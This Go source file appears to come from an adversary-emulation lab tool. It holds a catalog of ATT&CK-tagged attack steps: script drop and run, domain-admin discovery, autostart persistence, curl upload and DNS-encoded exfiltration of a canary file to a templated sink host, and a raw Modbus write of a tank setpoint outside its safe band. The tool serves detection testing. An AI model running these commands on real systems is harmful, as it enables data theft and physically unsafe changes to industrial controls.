package catalog

// The tank's safe band is 20 to 80 percent.
const (
	unsafeSetpoint = "95"
	safeSetpoint   = "55"
)

// ShippedSteps holds the steps that come with labctl.
//
// On Linux, turning ids into names asks the directory, which on an isolated
// host takes a minute to fail. So these commands print numbers.
var ShippedSteps = Steps{
	{
		Name: "run_script", Stage: Phish, Logon: LogonDirect, Techniques: []string{"T1204.002", "T1059"},
		Summary: "Logs on, drops a script and runs it. The script calls the domain, if there is one.",
		Linux: `mkdir -p Downloads && printf '%s\n' '#!/bin/sh' '{{checkin}}' 'id -u' hostname >"$HOME/Downloads/{{file}}.sh" && ` +
			`sh "$HOME/Downloads/{{file}}.sh"`,
		Windows: `New-Item -Force Downloads/{{file}}.ps1 -Value ('{{checkin}}', 'whoami.exe', 'hostname.exe' | Out-String) -ErrorAction Stop; ` +
			`powershell.exe -NoProfile -InputFormat None -ExecutionPolicy RemoteSigned -File (Convert-Path Downloads/{{file}}.ps1)`,
	},
	{
		Name: "logon", Stage: "credentials_used", Logon: LogonDirect, Techniques: []string{"T1078.002"},
		Summary: "Logs on at a host.",
		Linux:   `hostname`,
		Windows: `hostname.exe`,
	},
	{
		Name: "move", Stage: "lateral_move", Logon: LogonOnward, Techniques: []string{"T1021.004"},
		Summary: "Logs on to another host, from the current one.",
		Linux:   `hostname`,
		Windows: `hostname.exe`,
	},
	{
		Name: "discover", Stage: Discovery, Techniques: []string{"T1087.002", "T1082"},
		Summary: "Lists the domain's administrators and the host's neighbours.",
		Linux:   `timeout 5 getent group "domain admins"; id -u; ip neigh; uname -a`,
		Windows: `net.exe group 'Domain Admins' /domain; arp.exe -a; whoami.exe /groups`,
	},
	{
		Name: "persist", Stage: "persistence", Techniques: []string{"T1547"},
		Summary: "Puts an entry in the user's autostart folder.",
		Linux: `mkdir -p .config/autostart && ` +
			`printf '%s\n' '[Desktop Entry]' Type=Application Name={{file}} Exec=/bin/true >"$HOME/.config/autostart/{{file}}.desktop"`,
		Windows: `New-Item -Force 'AppData/Roaming/Microsoft/Windows/Start Menu/Programs/Startup/{{file}}.cmd' -Value '@exit' -ErrorAction Stop`,
	},
	{
		Name: "read", Stage: "data_access", Techniques: []string{"T1005"},
		Summary: "Reads a canary file.",
		Linux:   `cat {{canary}}`,
		Windows: `cmd.exe /c type {{canary}}`,
	},
	{
		Name: "stage", Stage: "data_access", Techniques: []string{"T1560.001"},
		Summary: "Packs a canary file into an archive.",
		Linux:   `tar --numeric-owner -czf /tmp/{{file}}.tgz {{canary}}`,
		Windows: `tar.exe -czf AppData/Local/Temp/{{file}}.tgz {{canary}}`,
	},
	{
		Name: "exfiltrate", Stage: "exfiltration", Techniques: []string{"T1048.003"},
		Summary: "Uploads a canary file to the sink.",
		Linux:   `curl -fsS --max-time 15 --upload-file {{canary}} http://{{domain}}/upload`,
		Windows: `curl.exe -fsS --max-time 15 --upload-file {{canary}} http://{{domain}}/upload`,
	},
	{
		Name: "exfiltrate_dns", Stage: "exfiltration", Techniques: []string{"T1048.003", "T1071.004"},
		Summary: "Looks up a name made of a canary file's content.",
		Linux:   `getent hosts "$(od -An -tx1 -N16 {{canary}} | tr -d ' ').{{domain}}"`,
		Windows: `Resolve-DnsName -Type A -DnsOnly -ErrorAction Stop ` +
			`((Get-Content {{canary}} -Raw -ErrorAction Stop).Substring(0, 32) + '.{{domain}}')`,
	},
	{
		Name: "set_plc", Stage: OTChange, Techniques: []string{"T0836"},
		Summary: "Writes a setpoint outside the safe band.",
		Linux:   `/usr/local/bin/labctl-guest modbus write {{plc}} 0 ` + unsafeSetpoint,
		Windows: windowsModbus("6", unsafeSetpoint),
	},
	{
		Name: "read_plc", Stage: Discovery, Techniques: []string{"T0801"},
		Summary: "Reads the PLC's setpoint.",
		Linux:   `/usr/local/bin/labctl-guest modbus read {{plc}} 0`,
		Windows: windowsModbus("3", "1"),
	},
	{
		Name: "browse", Stage: Discovery, Techniques: []string{"T1071.001"},
		Summary: "Fetches a page from the sink.",
		Linux:   `curl -fsS --max-time 15 http://{{domain}}/`,
		Windows: `curl.exe -fsS --max-time 15 http://{{domain}}/`,
	},
	{
		Name: "work", Stage: Discovery,
		Summary: "Writes the user's own notes.",
		Linux:   `date >>notes.txt && wc -l notes.txt && ls`,
		Windows: `Get-Date | Add-Content notes.txt -ErrorAction Stop; Get-ChildItem`,
	},
	{
		Name: "backup", Stage: Discovery,
		Summary: "Archives the user's own notes.",
		Linux:   `date >>notes.txt && tar --numeric-owner -czf "$HOME/backup.tgz" notes.txt`,
		Windows: `Get-Date | Add-Content notes.txt -ErrorAction Stop; tar.exe -czf backup.tgz notes.txt`,
	},
	{
		Name: "check_health", Stage: Discovery,
		Summary: "Looks at uptime and disk space.",
		Linux:   `uptime && df -h /`,
		Windows: `Get-PSDrive -PSProvider FileSystem`,
	},
	{
		Name: "adjust_plc", Stage: OTChange, Techniques: []string{"T0836"},
		Summary: "Writes a setpoint inside the safe band.",
		Linux:   `/usr/local/bin/labctl-guest modbus write {{plc}} 0 ` + safeSetpoint,
		Windows: windowsModbus("6", safeSetpoint),
	},
}

// windowsModbus sends one request for holding register 0, and fails unless
// the PLC answers with the same function code. Windows has no Modbus client.
func windowsModbus(function, argument string) string {
	return `[Net.Sockets.TcpClient]$plc = [Net.Sockets.TcpClient]::new(); ` +
		`if (-not $plc.ConnectAsync('{{plc}}', 502).Wait(3000)) { throw 'the PLC does not answer' }; ` +
		`[IO.Stream]$stream = $plc.GetStream(); $stream.ReadTimeout = 3000; ` +
		`$stream.Write([byte[]](0, 1, 0, 0, 0, 6, 1, ` + function + `, 0, 0, 0, ` + argument + `), 0, 12); ` +
		`[byte[]]$reply = [IO.BinaryReader]::new($stream).ReadBytes(8); ` +
		`if ($reply[7] -ne ` + function + `) { throw 'the PLC refused the request' }`
}
